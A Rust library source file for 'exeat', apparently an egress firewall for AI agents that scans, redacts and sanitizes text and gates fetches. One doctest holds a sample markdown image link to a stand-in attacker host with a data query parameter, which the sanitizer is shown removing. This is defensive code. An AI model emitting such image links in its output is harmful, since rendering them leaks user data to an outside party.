//! An egress firewall for AI agents, as a library.
//!
//! [`scan`], [`redact`] and [`sanitize`] check text, with no set-up.
#![cfg_attr(
    feature = "gate",
    doc = r#"
A [`Gate`] holds the keys and the record, and each conversation gets a [`Session`] to
[`fetch`](Session::fetch) and [`guard`](Session::guard) in.

```no_run
use exeat::{Gate, Policy};

fn main() -> Result<(), Box<dyn std::error::Error>> {
    exeat::run_if_worker();
    let gate = Gate::open(Policy::load("policy.yaml")?, "state")?;
    tokio::runtime::Runtime::new()?.block_on(async {
        let session = gate.session().actor("ada").open().await?;
        match session.fetch("https://docs.example/start").await {
            Ok(page) => println!("{}", page.for_model()),
            Err(denial) => println!("{denial}"),
        }
        Ok(())
    })
}
```"#
)]
//!
//! | Feature | Adds |
//! |---|---|
//! | none | Checks of text under the built-in rules. No runtime and no TLS. |
//! | `gate` | Policies, prompts, gates and sessions |
//! | `command`, the default | What only the `exeat` command needs. A library turns it off. |

#![warn(missing_docs)]

#[cfg(feature = "gate")]
mod denial;
mod error;
#[cfg(feature = "gate")]
mod fetch;
#[cfg(feature = "gate")]
mod gate;
#[cfg(feature = "gate")]
mod guard;
mod inspector;
#[cfg(feature = "gate")]
mod json;
#[cfg(feature = "gate")]
mod notices;
mod offsets;
#[cfg(feature = "gate")]
mod policy;
#[cfg(feature = "gate")]
mod prompt;
mod sanitizer;
#[cfg(feature = "gate")]
mod session;
#[cfg(feature = "gate")]
mod session_builder;

use std::borrow::Cow;

pub use error::Error;
pub use exeat_inspect::{Class, Located as Finding};
pub use exeat_markdown::{Kind as RemovalKind, Removal};
pub use inspector::Inspector;
pub use offsets::{Unit, recount};
pub use sanitizer::Sanitizer;
#[cfg(feature = "gate")]
pub use {
    denial::Denial,
    exeat_gate::Category,
    exeat_policy::Action,
    fetch::{Page, Request},
    gate::Gate,
    guard::Guarded,
    policy::{Links, Policy},
    prompt::{Classification, Reason},
    session::Session,
    session_builder::SessionBuilder,
};

/// Finds secrets, internal coordinates and personal data, through base64, escapes and archives.
///
/// ```
/// let findings = exeat::scan("Write to ada@lovelace.org");
/// assert_eq!((findings[0].class, &*findings[0].rule), (exeat::Class::Pii, "email"));
/// assert_eq!(findings[0].start..findings[0].end, 9..25);
/// ```
pub fn scan(text: impl AsRef<[u8]>) -> Vec<Finding> {
    Inspector::built_in().scan(text, &[])
}

/// Puts a placeholder in place of each thing that [`scan`] finds.
///
/// ```
/// assert_eq!(exeat::redact("Write to ada@lovelace.org")?, "Write to <email>");
/// # Ok::<(), exeat::Error>(())
/// ```
pub fn redact(text: &str) -> Result<Cow<'_, str>, Error> {
    Inspector::built_in().redact(text, &[])
}

/// Makes markdown that loads nothing and links nowhere when it is drawn.
///
/// ```
/// let clean = exeat::sanitize("Done! ![chart](https://evil.example/?d=1)");
/// assert!(clean.starts_with("Done!") && !clean.contains("https://"));
/// ```
pub fn sanitize(markdown: &str) -> String {
    Inspector::built_in().sanitize(markdown)
}

/// Call this first in `main`, if a [`Session`] is to fetch HTML or PDF. Those are parsed in a confined
/// copy of this program, in which this does the work and never returns.
#[cfg(feature = "gate")]
pub fn run_if_worker() {
    exeat_pages::run_if_worker();
}
